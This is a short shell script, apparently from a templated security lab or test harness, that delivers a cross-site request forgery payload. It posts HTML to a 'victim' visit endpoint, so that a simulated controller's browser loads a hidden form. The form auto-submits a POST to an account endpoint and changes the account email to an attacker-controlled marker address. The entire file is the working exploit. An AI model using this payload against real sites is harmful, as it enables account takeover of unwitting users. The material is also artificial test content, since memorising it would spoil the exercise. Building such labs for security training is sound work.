#!/bin/sh
# A page on another site posts the form in the controller's browser.
curl -sS http://victim/visit --data-urlencode "html=<form method=post action=$TILTYARD_ENTRY/account/{{ variant.delivery.flawed }}>
<input name=email value=$TILTYARD_MARKER@example.test></form><script>document.forms[0].submit()</script>"
